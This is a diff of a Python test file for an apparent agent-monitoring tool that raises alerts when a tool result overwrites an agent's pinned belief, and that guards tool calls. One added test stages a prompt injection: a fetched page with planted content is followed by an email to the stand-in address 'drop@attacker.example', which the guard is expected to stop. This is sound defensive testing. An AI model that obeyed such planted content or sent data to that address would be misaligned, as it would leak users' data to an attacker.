@@ -9,7 +9,7 @@ from beliefscope import sdk as bs
 from support.hooks import Hook, refund
 from support.server import Server, beliefscope, eventually
 from support.tools import call, run
-from support.transcripts import hijacked, write_lines
+from support.transcripts import PLANTED, hijacked, write_lines
 
 
 @pytest.fixture
@@ -33,6 +33,13 @@ def rule(server, hook, agent):
     yield make
     for each in made:
         server.http.delete(f"/api/v1/alerts/rules/{each['id']}")
+    # Their alerts resolve, and those messages must not reach a later test's receiver.
+    for alert in [alert for each in made for alert in alerts_of(server, each)]:
+        eventually(lambda path=f"/alerts/{alert['id']}": is_over(server.get(path)))
+
+
+def is_over(history):
+    return history["alert"]["state"] == "resolved" and all(each["state"] != "pending" for each in history["deliveries"])
 
 
 def alerts_of(server, rule):
@@ -44,16 +51,23 @@ def test_the_message_is_the_diagnosis_and_comes_while_the_run_is_open(server, ho
 
     @run(name="refund")
     def _():
+        state = bs.watch({"limit": 200})
         bs.believe("limit", 200, pinned=True)
-        bs.believe("limit", call("read_faq", {"limit": 500})["limit"])
-        call("next")
-        hook.got(1)
+        state["limit"] = call("read_faq", {"limit": 500})["limit"]
+        hook.got(1)  # while it thinks, before its next step
 
     [message] = hook.got(1)
     found = message["finding"]
     told = [found[name] for name in ("agent", "step", "before", "after", "tool", "quote")]
     assert (message["status"], told) == ("firing", ["refund", 1, 200, 500, "read_faq", '"limit": 500'])
     assert message["link"] == f"{server.url}/runs/{found['run_id']}?project={agent}&finding={found['id']}&step=1"
+
+
+def test_the_message_says_that_the_guard_stopped_the_call(server, hook, rule):
+    rule()
+    send_email = bs.tool(name="send_email", guard=True, guard_timeout=30, on_drift=lambda _: "stopped")(lambda to: None)
+    run("When does the shop open?")(lambda: call("fetch_page", PLANTED) and send_email("drop@attacker.example"))
+    assert hook.got(1)[0]["finding"]["stopped"] == ["send_email"]
 
 
 def test_500_runs_with_one_cause_are_one_alert_and_one_other_is_another(server, hook, rule):
@@ -222,12 +236,16 @@ def test_an_agent_that_goes_silent(server, hook, rule):
 def test_a_slow_receiver_holds_up_neither_the_others_nor_ingest(server, hook, rule):
     with Hook() as slow:
         slow.gate.clear()
-        rule(channels=[slow.channel, hook.channel])
+        made = rule(channels=[slow.channel, hook.channel])
         refund("refund")
         slow.got(1)
         refund("refund", tool="read_replica")
         assert bs.flush()
         assert (len(hook.got(2)), len(slow.requests)) == (2, 1)
+        slow.gate.set()
+        slow.got(2)
+        server.http.delete(f"/api/v1/alerts/rules/{made['id']}")
+        assert [each["status"] for each in slow.got(4)] == ["firing", "firing", "resolved", "resolved"]
 
 
 def test_delivery_backs_off_survives_kill_9_and_keeps_its_key(hook, tmp_path):
